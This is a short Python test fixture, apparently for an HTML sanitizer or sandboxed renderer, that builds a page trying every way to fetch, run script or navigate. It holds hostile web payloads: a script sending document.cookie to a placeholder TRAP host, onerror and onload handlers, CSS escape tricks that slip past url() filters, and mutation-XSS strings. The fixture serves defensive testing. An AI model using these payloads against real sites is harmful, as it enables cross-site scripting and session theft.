"""A page that tries every way that we know to run, fetch or navigate."""

TRICKS = r"""
<meta http-equiv="refresh" content="2;url=TRAP/refresh"><base href="TRAP/base/">
<link rel="stylesheet" href="TRAP/sheet"><link rel="prefetch" href="TRAP/prefetch"><link rel="icon" href="TRAP/icon">
<link rel="dns-prefetch" href="TRAP"><link rel="preconnect" href="TRAP"><link rel="preload" as="image" href="TRAP/pre">
<style>@import "TRAP/import"; @\69mport "TRAP/escaped"; body { background: url( 'TRAP/css' ) }
h1 { background: \75rl(TRAP/escaped-url) } p { background: image-set("TRAP/set" 1x) } a { background: URL(TRAP/a b) }
@font-face { font-family: x; src: url(TRAP/font) } * { font-family: x } div { background: u\rl(TRAP/letter) }</style>
<script>document.title = "ran"; fetch("TRAP/script?" + document.cookie); top.hacked = true</script>
<script src="TRAP/script-src"></script>
<img src="TRAP/img" srcset="TRAP/srcset 2x" onerror="top.hacked = true"><img src="/admin/trap/">
<a id="link" href="TRAP/link" ping="TRAP/ping" target="_top">Continue</a>
<form action="TRAP/form"><button id="button" formaction="TRAP/button">Go</button><input type="image" src="TRAP/input">
</form>
<iframe src="TRAP/iframe" srcdoc="<img src=TRAP/srcdoc>"></iframe><object data="TRAP/object"></object>
<embed src="TRAP/embed"><video src="TRAP/video" poster="TRAP/poster" autoplay></video>
<table background="TRAP/table"><tr><td style="background:url(&quot;TRAP/inline&quot;)">cell</table>
<svg onload="top.hacked = true"><image href="TRAP/svg"/><style><img src="TRAP/svg-style"></style></svg>
<noscript><p title="</noscript><img src=TRAP/noscript>"></p></noscript>
<math><mtext><table><mglyph><style><!--</style><img title="--><img src=TRAP/mutation>"></table></mtext></math>
<select><style></select><img src=TRAP/select></style></select><textarea></textarea ><img src=TRAP/area>
"""


def tricks(trap):
    return TRICKS.replace("TRAP", trap)
